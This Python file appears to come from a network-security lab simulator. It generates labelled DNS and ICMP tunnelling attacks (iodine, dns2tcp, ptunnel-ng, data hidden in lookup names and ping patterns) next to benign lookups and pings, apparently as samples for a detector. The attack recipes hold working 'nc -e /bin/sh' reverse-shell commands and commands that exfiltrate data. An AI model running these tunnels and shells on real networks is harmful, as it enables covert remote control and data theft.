"""Tunnels through DNS and ICMP; and honest lookups and pings that look odd."""

import base64

from simulation.lab.network import Lab
from simulation.lab.recipe import attack, ordinary
from simulation.lab.recipes.shells import operate
from simulation.lab.services import resolver, ssh_server
from simulation.lab.stand_ins import commands

_TUNNEL_SERVER = "10.255.0.1"


def _delegate(lab: Lab) -> str:
    """Returns a domain whose questions the router passes on to the stranger."""
    domain = f"{lab.chance.choice(['t', 'ns', 'cdn'])}.{lab.domain()}"
    resolver(lab, f"--server=/{domain}/{lab.stranger.ip}")
    return domain


def _iodine(lab: Lab, options: str) -> None:
    domain, password, port = _delegate(lab), lab.word(), lab.port()
    lab.stranger.serve(f"iodined -f -c -P {password} {_TUNNEL_SERVER} {domain}", 53)
    lab.device.start(f"iodine -f -r -P {password} {options} {domain}").expect("setup complete")
    terminal = lab.stranger.serve(f"nc -l -p {port}", port)
    lab.device.start(f"nc -e /bin/sh {_TUNNEL_SERVER} {port}")
    operate(lab, terminal)


def _dns2tcp(lab: Lab, record_type: str) -> None:
    domain, port = _delegate(lab), lab.port()
    terminal = lab.stranger.serve(f"nc -l -p {port}", port)
    lab.stranger.write(
        "/etc/tunnel", f"listen = 0.0.0.0\ndomain = {domain}\nresources = a:127.0.0.1:{port}\n"
    )
    lab.stranger.serve("dns2tcpd -F -f /etc/tunnel", 53)
    lab.device.serve(f"dns2tcpc -T {record_type} -r a -z {domain} -l {port} {lab.router.ip}", port)
    lab.device.start(f"nc -e /bin/sh 127.0.0.1 {port}")
    operate(lab, terminal)


def _ptunnel(lab: Lab, port: int, options: str = "") -> int:
    """Returns the port on the device that leads to this one on the stranger."""
    entrance = lab.port()
    lab.stranger.start(f"ptunnel-ng {options} -r127.0.0.1 -R{port}")
    lab.pause(3)
    lab.device.serve(
        f"ptunnel-ng {options} -p {lab.stranger.ip} -l {entrance} -r127.0.0.1 -R{port}", entrance
    )
    return entrance


def _look_up(lab: Lab, questions: list[str], seconds: float) -> None:
    for question in questions:
        lab.device.run(f"dig +nocookie {question}", "status: N")
        lab.pause(seconds)


@attack("dns_tunnel")
def slow_lookups(lab: Lab) -> None:
    """A file leaves in base32 names, with one question for an address every six seconds or so."""
    domain = lab.domain()
    resolver(lab, f"--address=/{domain}/{lab.stranger.ip}")
    text = base64.b32encode(lab.chance.randbytes(800)).decode().lower()
    size = lab.chance.randrange(32, 48)
    _look_up(lab, [f"{text[at : at + size]}.{domain}" for at in range(0, len(text), size)], 6)


@attack("dns_tunnel")
def hex_lookups(lab: Lab) -> None:
    """Commands' output leaves in short hexadecimal names that do not exist."""
    domain = lab.domain()
    resolver(lab)
    text = lab.device.run("; ".join(commands(lab))).encode().hex()[:1500]
    _look_up(lab, [f"{at // 30}.{text[at : at + 30]}.{domain}" for at in range(0, len(text), 30)], 0.3)


@attack("dns_tunnel")
def iodine_null(lab: Lab) -> None:
    """iodine carries a shell in NULL records."""
    _iodine(lab, "-T NULL")


@attack("dns_tunnel")
def iodine_cname(lab: Lab) -> None:
    """iodine carries a shell in CNAME records, with short names."""
    _iodine(lab, "-T CNAME -M 100 -m 100")


@attack("dns_tunnel")
def iodine_mx(lab: Lab) -> None:
    """iodine carries a shell in MX records."""
    _iodine(lab, "-T MX -m 200")


@attack("dns_tunnel")
def dns2tcp_txt(lab: Lab) -> None:
    """dns2tcp carries a shell in TXT records."""
    _dns2tcp(lab, "TXT")


@attack("dns_tunnel")
def dns2tcp_key(lab: Lab) -> None:
    """dns2tcp carries a shell in KEY records."""
    _dns2tcp(lab, "KEY")


@attack("icmp_tunnel")
def ptunnel_shell(lab: Lab) -> None:
    """ptunnel-ng carries a shell in echoes."""
    port = lab.port()
    terminal = lab.stranger.serve(f"nc -l -p {port}", port)
    lab.device.start(f"nc -c 'sh -i 2>&1' 127.0.0.1 {_ptunnel(lab, port)}")
    operate(lab, terminal)


@attack("icmp_tunnel")
def ptunnel_ssh(lab: Lab) -> None:
    """ptunnel-ng carries SSH in echoes, with a magic number of its user's choice."""
    ssh = ssh_server(lab.stranger, lab.device)
    entrance = _ptunnel(lab, 22, f"-m 0x{lab.chance.randrange(1 << 28, 1 << 31):x}")
    operate(lab, lab.device.start(f"{ssh} -tt -p {entrance} 127.0.0.1"))


@attack("icmp_tunnel")
def ping_patterns(lab: Lab) -> None:
    """A file leaves as the fill pattern of ordinary pings, 16 bytes in each."""
    for _ in range(lab.chance.randrange(30, 50)):
        lab.device.run(f"ping -c 1 -p {lab.chance.randbytes(16).hex()} {lab.stranger.ip}")
        lab.pause(0.5)


@ordinary
def long_lookups(lab: Lab) -> None:
    """The long names of cloud services and content networks, each asked for several times."""
    cloud, content = lab.domain(), lab.domain()
    resolver(lab, f"--address=/{cloud}/{content}/{lab.cloud.ip}")
    names = [f"{lab.chance.randbytes(7).hex()}-ats.iot.eu-central-1.{cloud}"]
    for _ in range(4):
        names += [
            f"{lab.word()}-production-telemetry-{lab.chance.getrandbits(30)}.eu-west-1.elb.{cloud}",
            f"r{lab.chance.randrange(9)}---sn-{lab.chance.randbytes(4).hex()}.video.{content}",
            f"{lab.chance.randbytes(16).hex()}.storage.{content}",
        ]
    _look_up(lab, [f"{name} A {name} AAAA" for name in lab.chance.choices(names, k=25)], 1)


@ordinary
def reverse_lookups(lab: Lab) -> None:
    """Reverse lookups of many IPv4 and IPv6 addresses."""
    resolver(lab, "--local=/arpa/")
    addresses = [f"203.0.113.{number}" for number in lab.chance.sample(range(255), 30)]
    addresses += [f"2001:db8:{lab.chance.randbytes(12).hex(':', 2)}" for _ in range(30)]
    _look_up(lab, [f"-x {address}" for address in addresses], 0.2)


@ordinary
def mail_lookups(lab: Lab) -> None:
    """TXT, MX and SRV records of several domains, with long keys in the answers."""
    options, questions = [], []
    for domain in [lab.domain() for _ in range(8)]:
        key = base64.b64encode(lab.chance.randbytes(162)).decode()
        options += [
            f"--txt-record='s1._domainkey.{domain},v=DKIM1; p={key}' --txt-record='{domain},v=spf1 mx -all'",
            f"--mx-host={domain},mail.{domain} --srv-host=_sip._tcp.{domain},sip.{domain},5060",
        ]
        questions += [f"s1._domainkey.{domain} TXT {domain} TXT {domain} MX", f"_sip._tcp.{domain} SRV"]
    resolver(lab, *options)
    _look_up(lab, questions, 0.5)


@ordinary
def pings(lab: Lab) -> None:
    """Pings by iputils and BusyBox: plain, empty, large, fragmented and with a pattern."""
    for ping in ("ping", "busybox ping", "ping -s 0", "ping -s 1400", "ping -s 4000", "ping -p ff00a55a"):
        lab.laptop.run(f"{ping} -c {lab.chance.randint(3, 6)} {lab.cloud.ip}")


@ordinary
def path_checks(lab: Lab) -> None:
    """The owner looks for the path's MTU with pings of many sizes, and traces the route."""
    for size in range(1200, 1473, lab.chance.randrange(10, 20)):
        lab.laptop.run(f"ping -c 1 -M do -s {size} {lab.cloud.ip}")
        lab.pause(0.3)
    lab.laptop.run(f"busybox traceroute -n -I {lab.cloud.ip}")


@ordinary
def watchdog_pings(lab: Lab) -> None:
    """A device pings its maker's server every second for a minute."""
    lab.device.run(f"busybox ping -c 60 {lab.cloud.ip}")
